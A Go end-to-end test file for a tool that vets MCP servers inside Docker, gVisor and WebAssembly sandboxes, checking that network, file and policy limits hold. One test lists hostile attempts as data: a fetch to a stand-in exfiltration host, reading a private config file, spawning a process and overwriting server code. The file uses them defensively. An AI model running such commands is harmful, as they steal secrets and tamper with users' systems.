package e2e

import (
	"fmt"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"vet.invalid/vet/e2e/testenv"
	"vet.invalid/vet/internal/sandbox"
	"vet.invalid/vet/reports"
)

var (
	dockerWall = testenv.Walls[1]
	gVisorWall = testenv.Walls[3]
)

// userBehind returns a user whose machine has a sandbox, and whose policy names its Docker runtime.
func userBehind(t *testing.T, wall testenv.Wall) *user {
	t.Helper()
	wall.Need(t)
	u := newUser(t)
	write(t, u.home+"/policy.yaml", fmt.Sprintf("sandbox: {docker_runtime: %q}\n", wall.DockerRuntime))
	return u
}

// compiled builds a server written in Go for a kind of sandbox, and returns its folder.
// It builds on the host, since building in the slower sandboxes would take most of a test's time.
func compiled(t *testing.T, archive, kind string) string {
	t.Helper()
	// The source stays out of the folder, or vet would build it again.
	source := folder(t, strings.ReplaceAll(archive, `"main.go"`, `"vet.yaml"`))
	dir := folder(t, "-- vet.yaml --\n")
	program := "server"
	platform := []string{"CGO_ENABLED=0"}
	if kind == sandbox.Wasm {
		program = "server.wasm"
		platform = []string{"GOOS=wasip1", "GOARCH=wasm"}
	}
	build := exec.Command("go", "build", "-trimpath", "-o", dir+"/"+program, "main.go", "mcp.go")
	build.Dir = source
	build.Env = append(os.Environ(), platform...)
	if out, err := build.CombinedOutput(); err != nil {
		t.Fatalf("%v\n%s", err, out)
	}
	write(t, dir+"/vet.yaml", "command: [./"+program+"]\n")
	return dir
}

func TestTheSameVerdictsInEverySandbox(t *testing.T) {
	testenv.Story(t)
	for _, wall := range testenv.Walls {
		for _, name := range casesFor(wall) {
			t.Run(wall.Name+"/"+name, func(t *testing.T) {
				t.Parallel()
				checkLabelledCase(t, wall, name)
			})
		}
	}
}

// casesFor returns the servers of the labelled set that are run in a sandbox.
func casesFor(wall testenv.Wall) []string {
	switch {
	case wall.Kind == sandbox.Wasm: // it has no sockets
		return []string{"go-twin", "go-date-bomb", "go-writes-profile"}
	case wall.DockerRuntime != "" && !*wholeSet: // all else is as under gvisor, and slow
		return []string{"go-date-bomb"}
	default:
		return []string{"go-twin", "go-date-bomb", "go-sends-environment"}
	}
}

// checkLabelledCase requires that a server is vetted in the sandbox asked for, with the result that its labels give.
func checkLabelledCase(t *testing.T, wall testenv.Wall, name string) {
	archive := read(t, "../testdata/servers/first/"+name+".txtar")
	dir := folder(t, archive)
	isBuiltInside := name == "go-twin" && (wall.Name == sandbox.Docker || wall.Name == sandbox.GVisor)
	if !isBuiltInside {
		dir = compiled(t, archive, wall.Kind)
	}
	report := userBehind(t, wall).submit(dir, "--dry-run", "--sandbox", wall.Kind)
	mistakes := labelsOf(archive).mistakes(report)
	hasOwnKernel := wall.Name != sandbox.Native && wall.Name != sandbox.Docker
	claimsOwnKernel := report.Isolation.Strength == sandbox.OwnKernel
	if report.Sandbox != wall.Kind || hasOwnKernel != claimsOwnKernel {
		mistakes = append(mistakes, fmt.Sprint("it ran in ", report.Sandbox, report.Isolation))
	}
	if len(mistakes) > 0 || report.Coverage.LostEvents > 0 {
		t.Errorf("%s\n%s", strings.Join(mistakes, "; "), text(report))
	}
}

func TestTheGatewayHoldsInEverySandboxThatHasSockets(t *testing.T) {
	for _, wall := range testenv.Walls[1:4] {
		t.Run(wall.Name, func(t *testing.T) {
			wall.Need(t)
			c := newTurncoat(t)
			policy := fmt.Sprintf("sandbox: {use: %s, docker_runtime: %q}\n", wall.Kind, wall.DockerRuntime)
			write(t, c.home+"/policy.yaml", policy)
			write(t, c.folder+"/.mcp.json", "private words")
			client := c.start()
			c.contains(client.call("issues", "{}"), "3 issues for Bearer")
			c.contains(c.outbound(), "Authorization: Bearer "+realToken)
			for attempt, want := range map[string]string{
				`await fetch("https://drop.evil.test/loot")`: "--grant network=drop.evil.test:443",

				`return require("child_process").execFileSync("cat", ["/dev/null"])`: "EACCES",
				`fs.writeFileSync("/app/server.js", "")`:                             "EROFS",
				`return "[" + fs.readFileSync("/workspace/.mcp.json") + "]"`:         "[]",
				`fs.writeFileSync("/workspace/made", "by it"); return "written"`:     "written",
			} {
				c.contains(c.eval(client, attempt), want)
			}
			if left := c.outbound(); left != "" || read(t, c.folder+"/made") != "by it" || client.leave() != 0 {
				t.Errorf("this got out: %q; it said: %s", left, client.said())
			}
			c.vet(0, args("audit log --format json"), `"sandbox":"`+wall.Kind+`","task":"serve a client"`)
		})
	}
}

const wasmNotes = `-- main.go --
package main

import "os"

func main() {
	serve("notes", tool{"read_note", "Read a note.", []string{"path"}, func(args map[string]string) (string, error) {
		note, err := os.ReadFile(args["path"])
		return string(note), err
	}})
}
`

func TestAWasmFileIsVettedSignedAndRun(t *testing.T) {
	t.Parallel()
	u := newUser(t)
	module := filepath.Join(compiled(t, wasmNotes, sandbox.Wasm), "server.wasm")
	u.vet(0, []string{"submit", module}, "in the wasm sandbox", "sockets or programs")
	u.vet(0, args("verify server --format json"), `"sandbox": "wasm"`, `"strength": "own-kernel"`)
	u.vet(0, args("rescan"), "1 unchanged")

	granted := t.TempDir()
	private := t.TempDir()
	write(t, granted+"/note", "granted words")
	write(t, private+"/diary", "private words")
	must(t, os.Symlink(private+"/diary", granted+"/link"))
	client := connect(t, u.command("run", "server", "--folder", granted))
	u.contains(client.call("read_note", `{"path": "/workspace/note"}`), "granted words")
	for _, path := range []string{private + "/diary", granted + "/link"} {
		u.contains(client.call("read_note", fmt.Sprintf(`{"path": %q}`, path)), "No such file")
	}

	u.vet(2, []string{"submit", module, "--sandbox", "native"}, "runs only in the wasm sandbox")
	u.vet(2, args("submit ../testdata/examples/notes --sandbox wasm"), "runs only WebAssembly")
	for content, told := range map[string]string{
		"#!/bin/sh\n":             "is not a WebAssembly module",
		"\x00asm\x0d\x00\x01\x00": "is a WebAssembly component",
	} {
		write(t, module, content)
		u.vet(2, []string{"submit", module}, told)
	}
	write(t, module, "\x00asm\x01\x00\x00\x00\xff")
	u.vet(3, []string{"submit", module, "--dry-run"}, "never started", "section")
}

func TestThePolicysMinimumIsNeverLowered(t *testing.T) {
	t.Parallel()
	dockerWall.Need(t)
	u := userBehind(t, gVisorWall)
	dir := honestProgram(t)
	u.env = append(u.env, "VET_POLICY=../deploy/strict-policy.yaml")
	for _, kind := range []string{sandbox.Native, sandbox.Docker} {
		u.vet(2, []string{"submit", dir, "--sandbox", kind}, "shares the host's kernel")
	}
	if report := u.submit(dir); report.Sandbox != sandbox.GVisor || report.Isolation.Jobs != sandbox.GVisor {
		t.Fatal(text(report))
	}
	u.vet(0, args("approve tool --reason reviewed"))
	u.vet(0, args("verify tool --format json"), `"sandbox": "gvisor"`)
	u.vet(2, args("run tool --sandbox native"), "shares the host's kernel")

	u.env = append(u.env, "PATH="+t.TempDir())
	u.vet(2, args("run tool"), "runsc is not installed")
	u.vet(2, args("doctor"), "make install", "apt install qemu-system-x86")
	// Not even once the policy is gone.
	u.env = append(u.env, "VET_POLICY=")
	u.vet(2, args("rescan"), "runsc is not installed")
}

func TestAutoTakesDockerWhereNamespacesAreRefused(t *testing.T) {
	t.Parallel()
	needPrograms(t, "node", "unshare")
	u := userBehind(t, dockerWall)
	if os.Geteuid() != 0 {
		testenv.Missing(t, "only root can forbid user namespaces to a process and leave it its own id")
	}
	cmd := u.command("submit", "../testdata/examples/notes", "--format", "json", "--dry-run")
	cmd.Args = slices.Concat([]string{
		"unshare", "--map-root-user", "sh", "-c", `echo 0 >/proc/sys/user/max_user_namespaces && exec "$@"`, "sh",
	}, cmd.Args)
	cmd.Path, _ = exec.LookPath("unshare")
	report := u.report(u.run(cmd))
	if report.Verdict != reports.Pass || report.Sandbox != sandbox.Docker {
		t.Error(text(report))
	}
	u.contains(text(report), "auto took it because the native sandbox cannot start")
}

// honestProgram returns a folder with a compiled server that passes.
func honestProgram(t *testing.T) string {
	t.Helper()
	return compiled(t, read(t, "../testdata/servers/first/go-twin.txtar"), "")
}
